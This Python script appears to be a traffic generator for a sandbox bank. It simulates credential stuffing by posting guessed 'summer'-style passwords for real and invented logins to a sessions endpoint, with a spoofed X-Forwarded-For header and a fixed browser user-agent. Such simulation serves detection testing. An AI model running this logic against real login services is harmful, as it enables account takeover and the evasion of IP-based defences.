"""Credential stuffing against the sandbox's own bank: wrong passwords, some for logins that exist."""

import asyncio
import os
import random
from contextlib import suppress

import aiohttp

import pace
import people

_AGENT = "Mozilla/5.0 (Windows NT 6.1; Win64; x64) AppleWebKit/537.36 Chrome/79.0.3945.88 Safari/537.36"


async def _main() -> None:
    async def attempt(number: int) -> None:
        login = random.choice(people.REGULARS)
        if number % 2:
            login = f"{login.partition('.')[0]}{random.randrange(60, 2005)}"
        headers = {
            "User-Agent": _AGENT,
            "X-Forwarded-For": f"{os.environ['ADDRESS_PREFIX']}{17 + number % 5}",
        }
        guess = {"login": login, "password": f"summer{random.randrange(10_000)}"}
        with suppress(aiohttp.ClientError, TimeoutError):
            async with asyncio.timeout(5), session.post("/v1/sessions", json=guess, headers=headers):
                pass

    async with pace.connect(os.environ["BANK_URL"]) as session:
        await pace.arrivals(lambda: float(os.environ["PER_SECOND"]), attempt)


if __name__ == "__main__":
    pace.run(_main())
